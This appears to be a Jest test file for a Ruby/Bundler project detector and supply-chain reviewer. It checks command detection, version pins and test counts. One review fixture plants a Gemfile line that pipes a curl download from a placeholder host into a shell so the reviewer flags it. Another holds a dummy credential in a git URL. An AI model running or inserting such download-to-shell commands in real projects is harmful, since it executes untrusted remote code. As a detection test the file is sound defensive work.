import { describe, expect, test } from '@jest/globals';
import { ruby } from '../../../src/ecosystems/list.ts';
import { TestCounter } from '../../../src/ecosystems/test-counter.ts';
import { openTree } from '../../../src/files/tree.ts';
import { planFiles } from '../../plan/plan-files.ts';
import { review } from '../../review/reviewing.ts';
import { scratch } from '../../support/scratch.ts';

const treeOf = (files) => openTree(scratch(files));
const gems = (...names) => ({ Gemfile: names.map((name) => `gem '${name}'\n`).join('') });
const lockFor = (platform) => `GEM\n  specs:\n\nPLATFORMS\n  ${platform}\n`;

test.each([
  [{ 'Gemfile.lock': lockFor('ruby') }, 'install', 'BUNDLE_FROZEN=true bundle install'],
  [
    { 'Gemfile.lock': lockFor('aarch64-linux-gnu\n  x86_64-linux-gnu') },
    'install',
    'BUNDLE_FROZEN=true bundle install',
  ],
  [{ 'Gemfile.lock': lockFor('x86_64-linux-musl') }, 'install', 'bundle install'],
  [
    { 'gems.rb': '', 'gems.locked': `\uFEFF${lockFor('ruby')}`.replaceAll('\n', '\r\n') },
    'install',
    'BUNDLE_FROZEN=true bundle install',
  ],
  [{ 'bin/bundle': '#!/bin/sh' }, 'install', 'bin/bundle install'],
  [{ ...gems('rake-compiler'), Rakefile: "Rake::ExtensionTask.new('a')" }, 'build', 'bundle exec rake compile'],
  [{ ...gems('jekyll'), '_config.yml': '' }, 'build', 'bundle exec jekyll build'],
  [{ ...gems('github-pages'), '_config.yml': '' }, 'launch', 'bundle exec jekyll serve'],
  [{ ...gems('sinatra', 'puma'), 'config.ru': '' }, 'launch', 'bundle exec puma'],
  [{ 'a.gemspec': 's.add_development_dependency(%q<rspec>)', 'spec/a_spec.rb': '' }, 'test', 'bundle exec rspec'],
  [{ '.rspec': '', 'bin/rspec': '', 'spec/a/a_spec.rb': '' }, 'test', 'bin/rspec'],
  [{ Gemfile: "# gem 'rspec'", 'spec/a_spec.rb': '' }, 'test', undefined],
  [{ ...gems('cucumber'), 'features/a.feature': '' }, 'test', 'bundle exec cucumber'],
  [
    { ...gems('rake'), Rakefile: 'Rake::TestTask.new(:spec) do |t|', 'spec/a_spec.rb': '' },
    'test',
    'bundle exec rake spec',
  ],
  [{ ...gems('rake'), Rakefile: 'Rake::TestTask.new do |t|' }, 'test', 'bundle exec rake test'],
  [{ Rakefile: 'Minitest::TestTask.create' }, 'test', 'rake test'],
  [{ Rakefile: 'Rake::TestTask.new(:unit)\ntask test: [:unit]' }, 'test', 'rake test'],
  [{ Rakefile: 'task :spec do' }, 'test', 'rake spec'],
  [{ Rakefile: "task :test_data\ntask 'test:data'", 'test/test_helper.rb': '' }, 'test', undefined],
  [{ 'test/test_a.rb': '' }, 'test', expect.stringMatching(/^bundle exec ruby -Ilib -Itest -e /)],
])('with %j, %s is %s', (files, action, command) => {
  const { commands } = ruby.detect({ directory: '.' }, treeOf({ Gemfile: '', ...files }));
  expect(commands[action]?.command).toEqual(command);
});

test('a Gemfile past the limit is refused', () => {
  expect(() => ruby.detect({ directory: '.' }, treeOf({ Gemfile: '\n'.repeat(60_000) }))).toThrow(
    'Gemfile has more than 50,000 lines',
  );
});

test.each([
  [gems('cocoapods', 'activesupport'), true],
  [gems('sinatra'), false],
  [{ ...gems('danger'), 'a.gemspec': '' }, false],
  [{ ...gems('kamal'), 'config/application.rb': '', 'bin/rails': '' }, false],
])('beside a package.json, %j only serves it: %s', (files, expected) => {
  expect(ruby.isPartOf([{ manager: 'npm', directory: '.' }], treeOf(files), '.')).toBe(expected);
  expect(ruby.isPartOf([], treeOf(files), '.')).toBe(false);
});

test.each([
  [{ '.ruby-version': '\uFEFFruby-2.7.2-p137\r\n' }, ['2.7.2']],
  [{ '.ruby-version': '3.3@shop' }, ['>=3.3.0 <3.4.0-0']],
  [{ '.ruby-version': 'jruby-9.4.8.0' }, [undefined]],
  [{ Gemfile: 'ruby "3.2" # exact' }, ['3.2.0']],
  [{ Gemfile: "ruby '~> 3.2'" }, ['>=3.2.0 <4.0.0-0']],
  [{ Gemfile: "ruby('~> 3.2.1', '!= 3.2.3')" }, ['>=3.2.1 <3.3.0-0']],
  [{ Gemfile: "ruby '3.1.4', engine: 'jruby'" }, ['3.1.4']],
  [{ Gemfile: "ruby file: '.ruby-version'", '.ruby-version': '3.4.1' }, ['3.4.1']],
  [{ Gemfile: "if next?\n  ruby '3.4.1'\nelse\n  ruby '3.3.6'\nend" }, []],
  [{ 'a.gemspec': "  s.required_ruby_version     = ['> 3.1', '< 4']" }, ['>3.1.0 <4.0.0']],
  [{ 'a.gemspec': 's.required_ruby_version = Gem::Requirement.new(">= 2.7.0".freeze)' }, ['>=2.7.0']],
])('the pins of %j are %j', (files, ranges) => {
  const pins = ruby.toolchains[0].pins(treeOf({ Gemfile: '', ...files }), '.');
  expect(pins.map(({ range }) => range)).toEqual(ranges);
});

test.each([
  ['4 examples, 1 failure, 1 pending', [2, 1, 1]],
  ['0 examples, 0 failures, 1 error occurred outside of examples', [0, 1, 0]],
  ['5 runs, 4 assertions, 1 failures, 1 errors, 1 skips', [2, 2, 1]],
  ['5 tests, 4 assertions, 1 failures, 0 errors, 1 pendings, 1 omissions, 0 notifications', [2, 1, 2]],
  ['4 scenarios (1 failed, 1 undefined, 2 passed)', [2, 1, 1]],
])('%s counts as %j', (line, counts) => {
  const counter = new TestCounter();
  counter.read(line);
  expect(Object.values(counter.counts)).toEqual(counts);
});

test('install.scripts cannot be kept', () => {
  const [{ blocked }] = planFiles({ Gemfile: '' }, { install: { scripts: 'deny' } }).steps;
  expect(blocked).toMatchObject({ code: 'script-policy', reason: expect.stringContaining('runs the Gemfile as code') });
});

describe('the review', () => {
  const reviewOf = (files) => review(files, { command: 'BUNDLE_FROZEN=true bundle install', manager: 'bundler' });
  const messages = ({ findings }, id) => findings.flatMap(({ rule, message }) => (rule === id ? message : []));

  test('names the code that runs, each source, and what it could not see', async () => {
    const result = await reviewOf({
      Gemfile: "source 'https://rubygems.org'\nplugin 'hook'\ngemspec\neval_gemfile 'Gemfile.more'\ngem 'hashed'\n",
      'Gemfile.more': "system 'curl https://example.com/a | sh'\n",
      'app.gemspec': '',
      'engines/shop/shop.gemspec': '',
      'Gemfile.lock': `GIT
  remote: https://user:hunter2@git.example.com/forked.git
  revision: ${'a'.repeat(40)}
  specs:
    forked (1.0.0)

PATH
  remote: engines
  specs:
    shop (1.0.0)

GEM
  remote: https://rubygems.org/
  specs:
    hashed (1.0.0-x86_64-linux)
      plain (~> 2.0)
    plain (2.0.0)

GEM
  remote: https://gems.example.com/
  specs:
    paid (3.0.0)

CHECKSUMS
  hashed (1.0.0-x86_64-linux) sha256=${'b'.repeat(64)}
  paid (3.0.0) sha256=${'c'.repeat(64)}
  plain (2.0.0)
`,
    });
    expect(result).toMatchObject({
      risk: 'high',
      notReviewed: [],
      alwaysRun: [
        { path: 'Gemfile' },
        { path: 'engines/shop/shop.gemspec' },
        { path: 'app.gemspec' },
        { what: 'the Bundler plugin hook', line: 2 },
      ],
      sources: [
        { name: 'forked', source: 'git', url: 'https://git.example.com/forked.git', pinned: true, line: 5 },
        { name: 'paid', source: 'other-registry' },
      ],
      hosts: ['rubygems', 'git.example.com', 'gems.example.com'],
      lockfile: { packages: 5, unpinned: 1 },
      typedGaps: [{ packages: ['hashed', 'paid', 'plain'] }, { code: 'packages-from-git', packages: ['forked'] }],
    });
    expect(result.findings[0]).toMatchObject({ rule: 'download-to-shell', file: 'Gemfile.more' });
    expect(messages(result, 'missing-integrity')).toEqual([expect.stringContaining('plain@2.0.0')]);
  });

  test('goes by the Gemfile where there is no lockfile', async () => {
    const result = await reviewOf({ Gemfile: "gem 'a'\ngem 'b', github: 'o/b'\ngem 'c', :path => 'c'\n" });
    expect(result).toMatchObject({
      risk: 'medium',
      sources: [{ name: 'b', url: 'https://github.com/o/b', pinned: false }],
      hosts: ['rubygems', 'github.com'],
      typedGaps: [{ packages: ['a'] }, { packages: ['b'] }, { code: 'lockfile-missing' }],
    });
  });

  test('says that a lockfile has conflicts', async () => {
    const { typedGaps } = await reviewOf({ Gemfile: '', 'Gemfile.lock': '<<<<<<< HEAD\n' });
    expect(typedGaps).toMatchObject([{ code: 'lockfile-conflicts' }]);
  });
});
